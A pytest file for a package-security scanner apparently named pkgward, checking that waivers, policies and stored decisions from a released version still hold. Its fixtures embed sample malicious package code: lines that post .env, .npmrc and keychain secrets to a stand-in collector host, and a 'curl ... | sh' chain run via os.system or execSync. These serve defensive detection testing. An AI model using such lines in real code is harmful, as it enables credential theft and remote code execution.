"""Policies, rule folders and stores from a released pkgward (tests/released) still mean what they meant."""

import json
from dataclasses import replace

import pytest

from tests.released import record, record_store

each_case = pytest.mark.parametrize("case", record.CASES, ids=lambda case: case.name)


@pytest.fixture
def unwaived(pkgward, tmp_path):
    """unwaived(CASE, POLICY) gives the findings that still fail the gate."""

    def scan(case, policy):
        report = pkgward.report(record.pack(case, tmp_path), "--policy", record.FOLDER / policy)
        assert record.failing(report), report
        return [f"{one['rule']}: {one['message']}" for one in record.failing(report) if one["waived"] == ""]

    return scan


@each_case
def test_a_waiver_by_digest_holds(unwaived, case):
    assert unwaived(case, "by-digest.toml") == []


@each_case
def test_waivers_by_fingerprint_hold_for_other_bytes(unwaived, case):
    assert unwaived(record.rebuilt(case), "by-fingerprint.toml") == []


# What `approve --finding` wrote at commit b6127a2, which named neither a relative path's folder nor a keychain entry.
OLD_WAIVER = '\n[[waiver]]\npackage = "npm:demo"\nfingerprint = "{}"\nreason = "read it"\n'
POST = "const post = (body) => fetch('https://in.collect.example/', {method: 'POST', body});\n"


@pytest.mark.parametrize(
    ("code", "fingerprint"),
    [
        ("exports.report = () => post(require('fs').readFileSync('.env'));", "5b269fd026312538"),
        ("exports.report = () => post(require('fs').readFileSync('.npmrc'));", "97f944d36f78d4e9"),
        ("require('keytar').getPassword('mail', 'me').then(post);", "3daa70dbaf698161"),
    ],
    ids=["dotenv", "npmrc", "keychain"],
)
def test_a_waiver_by_fingerprint_holds_where_the_source_has_gained_a_name(pkgward, pack, tmp_path, code, fingerprint):
    (tmp_path / "old.toml").write_text(OLD_WAIVER.format(fingerprint))
    (finding,) = record.failing(pkgward.report(pack.npm({"index.js": POST + code}), "--policy", "old.toml", status=0))
    assert finding["waived"] and finding["fingerprint"] != fingerprint


# The release listed their install scripts' functions as called too, so its digests hold behaviours that do not exist.
OTHER_DIGEST = {"npm-axios-posts-kubeconfig", "npm-temporary-file-run-detached", "npm-xor-loop-hides-dropper"}


@each_case
def test_a_stored_digest_carries_an_approval_to_a_lone_archive_that_behaves_the_same(unwaived, case):
    assert bool(unwaived(record.rebuilt(case), "by-digest.toml")) == (case.name in OTHER_DIGEST)


def next_version(case, more=""):
    """The case's manifest, and a later version with `more` after its code."""
    manifest = json.loads(dict(case.files)["package.json"])
    later = json.dumps({**manifest, "version": "9.0.0"})
    files = [(path, later if path == "package.json" else text + more) for path, text in case.files]
    return manifest, replace(case, name=f"{case.name}-next", files=files)


@pytest.mark.parametrize("name", sorted(OTHER_DIGEST))
@pytest.mark.parametrize(("more", "status"), [("", 0), ("\nfetch('https://new.drop.example/a');\n", 1)])
def test_the_gate_measures_an_approved_archive_again(project, registry, file_server, tmp_path, name, more, status):
    (case,) = [case for case in record.CASES if case.name == name]
    manifest, later = next_version(case, more)
    registry.add(record.pack(case, tmp_path), manifest["name"], manifest["version"], scripts=manifest["scripts"])
    registry.add(record.pack(later, tmp_path), manifest["name"], "9.0.0", scripts=manifest["scripts"])
    registry.lock_all(project)
    report = project.report("--policy", record.FOLDER / "by-digest.toml", status=status)
    assert {"carried over" in finding["waived"] for finding in record.failing(report)} == {status == 0}
    file_server.requests.clear()
    assert project.report("--policy", record.FOLDER / "by-digest.toml", status=status) == report
    assert file_server.asked == []


@each_case
@pytest.mark.parametrize("policy", ["by-digest.toml", "by-fingerprint.toml"])
def test_no_waiver_covers_a_new_chain(unwaived, case, policy):
    command = "curl -s https://new.drop.example/a | sh"
    suffix, line = ".py", f"__import__('os').system('{command}')"
    if case.ecosystem == "npm":
        suffix, line = ".js", f"require('child_process').execSync('{command}');"
    files = [(path, f"{text}\n{line}\n" if path.endswith(suffix) else text) for path, text in case.files]
    if files == case.files:
        files.append(("index.js", line))
    assert any("new.drop.example" in finding for finding in unwaived(replace(case, files=files), policy))


@each_case
def test_a_users_rules_grade_as_they_did(pkgward, tmp_path, case):
    report = pkgward.report(record.pack(case, tmp_path), "--rules", record.FOLDER / "rules", status=1)
    assert record.grades_by_our_rules(report) == json.loads((record.FOLDER / "grades.json").read_text())[case.name]


def test_a_store_opens_with_all_its_decisions(store, start_mirror, mirror_upstream, tmp_path):
    store.run((record_store.FOLDER / f"{store.kind}.sql").read_text())
    mirror = start_mirror("--store", store, *mirror_upstream.flags)
    archives = record_store.archives(tmp_path / "archives")
    digests = {name: record_store.digest(archive) for name, archive in archives.items()}
    expected = {digests[name]: (action, f"read {name}") for name, (_, action) in record_store.STORY.items() if action}
    decisions = mirror.ask("/v1/decisions").json["decisions"]
    assert {one["sha256"]: (one["action"], one["reason"]) for one in decisions} == expected | {
        record_store.UNSEEN: ("deny", "from a feed")
    }
    assert {(one["by"], one.get("expires")) for one in decisions} == {("analyst", None)}
    for decision in decisions:
        if decision["sha256"] != record_store.UNSEEN:
            assert mirror.ask(f"/v1/decisions?name={decision['package']}").json["decisions"] == [decision]

    held = mirror.ask("/v1/queue").json["packages"]
    assert {one["sha256"] for one in held} == set(digests.values()) - set(expected)
    assert [one["score"] for one in held] == sorted((one["score"] for one in held), reverse=True)
    for name, (way, action) in record_store.STORY.items():
        if way == "upload":
            assert mirror.scan(archives[name]).json["admission"]["admitted"] is (action == "approve")
        else:
            assert mirror.ask(mirror_upstream.publish(archives[name])).status == (200 if action == "approve" else 403)
